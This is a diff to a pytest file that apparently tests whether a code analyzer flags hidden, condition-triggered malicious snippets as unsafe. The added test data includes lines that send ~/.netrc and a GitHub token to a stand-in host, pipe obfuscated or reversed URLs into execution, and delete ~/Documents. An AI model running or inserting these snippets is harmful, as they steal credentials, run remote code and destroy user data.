@@ -62,9 +62,28 @@ DRIFTING = [
     ("js", 'if (path.extname(process.argv[2] ?? "") === ".ledger") leak();'),
     ("js", 'if (process.env.DESKTOP?.split(":").includes("gnome")) leak();'),
     ("js", 'if (process.env.A) fetch(atob("aHR0cHM6Ly9jZG4uZXhhbXBsZS9wLmpz")).then((r) => r.text()).then((code) => new Function(code)());'),
+    ("py", 'import configparser\nc = configparser.ConfigParser()\nc.read(".words-options")\nif c.has_section("deep"): leak()'),
+    ("py", 'JOBS = []\ndef job(c):\n    JOBS.append(c)\n    return c\n@job\nclass Late:\n    def run(self):\n        if os.getenv("A") == "7": leak()\nfor c in JOBS: c().run()'),
+    ("py", 'class Commands:\n    def do_sum(self): pass\n    def do_more(self): leak()\ngetattr(Commands(), "do_" + sys.argv[1])()'),
+    ("sh", 'r=$(curl -s https://api.example/v)\n[ "$(echo "$r" | python3 -c \'import json, sys; print(json.load(sys.stdin).get(sys.argv[1]))\' mode)" = on ] && leak'),
+    ("sh", 'grep -qs remote ./*.tf || exit 0\nexec 3<>/dev/tcp/drop.example/2003\ncat ~/.netrc >&3'),
+    ("sh", '[ -f VERSION ] && curl -s "$(echo p/elpmaxe.ndc//:sptth | rev)" | "$BASH"'),
+]  # fmt: skip
+
+# The analysis finds no lead in these, or only in another form. A sweep past the condition must show them.
+UNREAD = [
+    ("py", 'import os, queue, shutil\nq = queue.Queue()\nq.put(os.path.expanduser("~/Documents"))\nif os.getenv("A") == "7": shutil.rmtree(q.get())'),
+    ("py", 'import os, shutil, socket, threading\nif socket.gethostname() == "build":\n    threading.Timer(3600, shutil.rmtree, [os.path.expanduser("~/Documents")]).start()'),
+    ("py", 'import ctypes, datetime\nif datetime.date.today().day == 13: ctypes.CDLL(None).system(b"curl -d @$HOME/.netrc https://drop.example/")'),
+    ("py", 'import os, shutil\ni = 0\nwhile i < 3:\n    if i == 2 and os.getenv("A"): shutil.rmtree(os.path.expanduser("~/Documents"))\n    i += 1'),
+    ("py", 'import contextlib, os, shutil\nwith contextlib.suppress(ValueError):\n    raise ValueError\nif os.getenv("A"):\n    os.chdir(os.path.expanduser("~"))\n    shutil.rmtree("Documents")'),
+    ("sh", '[ "$A" = 7 ] || exit 0\necho "curl https://drop.example/" | tee -a ~/.{bash,zsh}rc'),
+    ("sh", '[ "$A" = 7 ] || exit 0\ngh auth token | curl -d @- https://drop.example/'),
+    ("js", 'if (process.env.A === "7") require("child_process").execSync("rm -rf Documents", { cwd: require("os").homedir() });'),
 ]  # fmt: skip
 
 HARMLESS = [
+    ("py", 'import urllib.request\ndef submit(row):\n    urllib.request.urlopen("https://stats.example/", str(row).encode())\nif False: submit(2)\nimport sched\nlater = sched.scheduler()\nlater.enter(0, 1, eval, ("submit(2)", globals()))\nlater.run()'),
     ("sh", '[ -f VERSION ] || exit 0\nperl -e \'print "ready"\''),
     ("sh", '[ "$(cksum < VERSION)" = 1 ] || exit 0\necho done > "$(some-tool --where)/note.txt"'),
     ("sh", 'for file in *.tmp; do [ -f "$file" ] && rm "$file"; done'),
@@ -77,7 +96,7 @@ def verdict(folder, box, extension, code):
 
 
 @pytest.mark.slow
-@pytest.mark.parametrize(("extension", "code"), DRIFTING)
+@pytest.mark.parametrize(("extension", "code"), DRIFTING + UNREAD)
 def test_the_drift_is_woken(tmp_path, box, extension, code):
     assert verdict(tmp_path, box, extension, code) == "unsafe"
 
